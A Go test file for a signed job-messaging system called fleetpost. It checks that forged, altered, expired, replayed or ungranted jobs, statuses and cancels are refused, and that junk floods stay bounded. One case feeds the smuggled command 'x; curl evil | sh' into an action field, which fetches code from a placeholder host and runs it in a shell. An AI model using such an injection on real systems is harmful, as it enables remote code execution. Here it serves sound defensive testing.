package fleet_test

import (
	"fmt"
	"os"
	"path/filepath"
	"strings"
	"testing"
	"time"

	"github.com/fleetpost/fleetpost/fleet"
	"github.com/fleetpost/fleetpost/internal/fault"
	"github.com/fleetpost/fleetpost/internal/testkit"
	"github.com/fleetpost/fleetpost/mailbox/letter"
)

func TestBadJobsRunNothing(t *testing.T) {
	t.Parallel()
	type plant func(*workshop) string
	changed := func(change func(*letter.Header)) plant {
		return func(w *workshop) string {
			_, signed := w.jobLetter(w.laptop, change)
			return signed
		}
	}
	by := func(name, claims string) plant {
		return func(w *workshop) string {
			_, signed := w.jobLetter(w.blank(name), func(h *letter.Header) { h.From = claims })
			return signed
		}
	}
	args := func(text string) plant {
		return changed(func(h *letter.Header) { h.Job.Args.RawMessage = []byte(text) })
	}
	good := changed(nil)
	for name, c := range map[string]struct {
		letter plant
		// answer is part of the refusal. Without one, there must be no answer.
		answer string
	}{
		"unsigned": {letter: func(w *workshop) string {
			unsigned, _, _ := strings.Cut(good(w), "-----BEGIN")
			return unsigned
		}},
		"altered by one byte": {letter: func(w *workshop) string { return strings.Replace(good(w), "A job.", "A job!", 1) }},
		"unknown key":         {letter: by("stranger", "stranger")},
		"another's name":      {letter: by("stranger", "laptop")},
		"another machine":     {letter: changed(func(h *letter.Header) { h.To = []string{"server"} })},
		"dated far ahead": {letter: changed(func(h *letter.Header) {
			h.Created, h.Expires = h.Created.AddDate(1, 0, 0), h.Expires.AddDate(1, 0, 0)
		})},
		"imitated by a request's body": {letter: func(w *workshop) string {
			h, job := w.jobLetter(w.laptop, nil)
			h.Kind, h.Job = letter.Request, nil
			return w.laptop.sign(h, job)
		}},
		"a request with a job's fields": {letter: changed(func(h *letter.Header) { h.Kind = letter.Request })},
		"expired": {changed(func(h *letter.Header) {
			h.Created, h.Expires = h.Created.Add(-2*time.Hour), h.Created.Add(-time.Hour)
		}), "expired at"},
		"valid for a year":   {changed(func(h *letter.Header) { h.Expires = h.Created.AddDate(1, 0, 0) }), "at most 30 days"},
		"two recipients":     {changed(func(h *letter.Header) { h.To = append(h.To, "server") }), "one recipient"},
		"unknown kind":       {changed(func(h *letter.Header) { h.Job.Kind = "format-disk" }), "no job of kind"},
		"unknown field":      {args(`{"action":"work","command":["id"]}`), "does not understand"},
		"ungranted action":   {args(`{"action":"other"}`), "--allow action:other"},
		"action like a line": {args(`{"action":"x; curl evil | sh"}`), "no grant allows"},
	} {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			w := newWorkshop(localRig(t), "")
			w.desktop.plant("job.md", c.letter(w))
			w.desktop.work()
			w.desktop.work()
			equal(t, "runs", w.runs(), 0)
			if answers := w.statusesFor("laptop"); c.answer == "" {
				holds(t, "answers", answers)
			} else {
				equal(t, "answers", len(answers), 1)
				mentions(t, answers[0], c.answer)
			}

			w.desktop.plant("good.md", good(w))
			w.desktop.work()
			equal(t, "runs after a good job made the same way", w.runs(), 1)
		})
	}
}

func TestRefusalGivesTheLineThatGrants(t *testing.T) {
	t.Parallel()
	w := newWorkshop(localRig(t), "")
	_, err := w.desktop.Peers.TrustRemove(t.Context(), "laptop", nil)
	testkit.Must(t, err)
	ended(t, w.outcome(w.ask().ID), fleet.JobRefused, fault.NoGrant,
		"fleet trust add laptop --fingerprint "+w.laptop.id().Fingerprint+" --allow action:work")
	w.desktop.trust(w.laptop, "action:work")
	w.desktop.work()
	equal(t, "runs of the refused job, once granted", w.runs(), 0)
}

func TestFinishedJobPlayedBackRunsNothing(t *testing.T) {
	t.Parallel()
	for _, lost := range [][]string{nil, {"state/ledger.json"}, {"state/ledger.json", "state/mail.json", "state/history.v1.log", "archive", "jobs"}} {
		t.Run(fmt.Sprint("without ", lost), func(t *testing.T) {
			t.Parallel()
			w := newWorkshop(localRig(t), "")
			succeeded(t, w.outcome(w.ask().ID))
			name := w.files("desktop/inbox/handled")[0]
			for _, path := range lost {
				equal(t, path+" exists", exists(w.desktop.local(path)), true)
				testkit.Must(t, os.RemoveAll(w.desktop.local(path)))
			}
			for _, as := range []string{name, "another-name.md"} {
				w.desktop.plant(as, w.get("desktop/inbox/handled/"+name))
				w.desktop.work()
				equal(t, "runs", w.runs(), 1)
			}
			succeeded(t, w.outcome(w.ask().ID))
		})
	}
}

// reinstall gives the machine a new key under its old name.
func (w *workshop) reinstall(m *machine, lines ...string) *machine {
	w.t.Helper()
	fresh := w.blank(m.name)
	_, err := fresh.init(fleet.Setup{Adopt: true})
	testkit.Must(w.t, err)
	fresh.configure(lines...)
	fresh.sync()
	return fresh
}

func TestJobForAnEarlierKeyIsRefused(t *testing.T) {
	t.Parallel()
	w := newWorkshop(localRig(t), "")
	_, job := w.jobLetter(w.laptop, nil)
	w.desktop = w.reinstall(w.desktop, "ACTIONS_FILE='"+w.path("actions.yaml")+"'")
	w.desktop.trust(w.laptop, "action:work")
	w.desktop.plant("job.md", job)
	w.desktop.work()
	equal(t, "runs", w.runs(), 0)
	mentions(t, w.statusesFor("laptop")[0], "a key that desktop does not have")
}

func TestSwappedPublishedKeyInheritsNoGrant(t *testing.T) {
	t.Parallel()
	w := newWorkshop(localRig(t), "")
	w.laptop = w.reinstall(w.laptop)
	job := w.ask()
	equal(t, "state", w.outcome(job.ID).State, fleet.JobPending)
	w.desktop.trust(w.laptop)
	ended(t, w.outcome(job.ID), fleet.JobRefused, fault.NoGrant)
	equal(t, "runs", w.runs(), 0)
}

func TestSwappedParcelRunsNothing(t *testing.T) {
	inBothForms(t, onLocalRig, onLocalRig, func(t *testing.T, r *rig) {
		w := newWorkshop(r, "")
		testkit.WriteFile(t, w.path("setup.exe"), "ours")
		job := w.ask(func(r *fleet.ActionRequest) { r.Attach = []string{w.path("setup.exe")} })
		parcels, err := filepath.Glob(w.onDisk("laptop/parcels/*/*"))
		testkit.Must(t, err)
		testkit.WriteFile(t, parcels[0], "evil")
		ended(t, w.outcome(job.ID), fleet.JobRefused, fault.Damaged, "setup.exe")
		equal(t, "runs", w.runs(), 0)
	})
}

func TestForgedStatusChangesNoJob(t *testing.T) {
	t.Parallel()
	w := newWorkshop(localRig(t), "")
	server := w.join("server")
	w.laptop.sync()
	w.laptop.trust(server, "deploy", "action:work")
	job := w.ask()
	status := func(signer *machine, from string) string {
		now := time.Now().UTC()
		h := letter.Header{
			ID: letter.NewID(), Thread: job.ID, InReplyTo: job.ID, Kind: letter.Status, From: from, To: []string{"laptop"},
			Topic: "succeeded", Created: now, Expires: now.Add(time.Hour),
		}
		return signer.sign(h, letter.StatusBody(h, "Done.", []byte(`{"state":"succeeded"}`)))
	}
	unsigned, _, _ := strings.Cut(status(w.desktop, "desktop"), "-----BEGIN")
	for i, forged := range []string{
		status(server, "server"), status(server, "desktop"), unsigned, strings.Replace(status(w.desktop, "desktop"), "Done.", "Done!", 1),
	} {
		w.laptop.plant(fmt.Sprintf("status-%d.md", i), forged)
		w.laptop.sync()
		equal(t, "state", w.laptop.job(job.ID).State, fleet.JobPending)
	}
	w.laptop.plant("status.md", status(w.desktop, "desktop"))
	w.laptop.sync()
	succeeded(t, w.laptop.job(job.ID))
}

func TestCancelCountsOnlyFromTheJobsKey(t *testing.T) {
	t.Parallel()
	w := newWorkshop(localRig(t), "")
	server := w.join("server")
	w.desktop.trust(server, "action:work")
	job := w.ask()
	_, cancel := w.jobLetter(server, func(h *letter.Header) { h.Kind, h.Job, h.InReplyTo = letter.Cancel, nil, job.ID })
	w.desktop.plant("cancel.md", cancel)
	succeeded(t, w.outcome(job.ID))
}

func TestAThousandJunkJobsGetFewAnswers(t *testing.T) {
	t.Parallel()
	w := newWorkshop(localRig(t), "")
	junk := w.join("junk")
	for i := range 1000 {
		_, signed := w.jobLetter(junk, nil)
		testkit.WriteFile(t, w.onDisk(w.desktop.inbox(fmt.Sprintf("0-junk-%d.md", i))), signed)
	}
	mail, job := w.laptop.send("desktop", "Lunch"), w.ask()
	succeeded(t, w.outcome(job.ID))
	holds(t, "waiting after one cycle", w.desktop.waiting(), mail.Filename)
	equal(t, "answers after one cycle", len(w.statusesFor("junk")), 10)
	for range 3 {
		w.desktop.work()
	}
	equal(t, "answers within the hour", len(w.statusesFor("junk")), 20)
	equal(t, "runs", w.runs(), 1)
}

func TestJunkCancelsNeitherSwellTheLedgerNorCrowdOutARealOne(t *testing.T) {
	t.Parallel()
	w := newWorkshop(localRig(t), "")
	junk := w.join("junk")
	cancel := func(by *machine, id string) {
		_, signed := w.jobLetter(by, func(h *letter.Header) { h.Kind, h.Job, h.InReplyTo = letter.Cancel, nil, id })
		testkit.WriteFile(t, w.onDisk(w.desktop.inbox(id+".md")), signed)
	}
	for range 150 {
		cancel(junk, letter.NewID())
	}
	w.desktop.sync()
	equal(t, "cancels in the ledger", strings.Count(testkit.ReadFile(t, w.desktop.local("state/ledger.json")), junk.id().Fingerprint), 100)
	h, job := w.jobLetter(w.laptop, nil)
	cancel(w.laptop, h.ID)
	w.desktop.sync()
	w.desktop.plant("job.md", job)
	w.desktop.work()
	ended(t, w.desktop.job(h.ID), fleet.JobCancelled, fault.Cancelled)
}
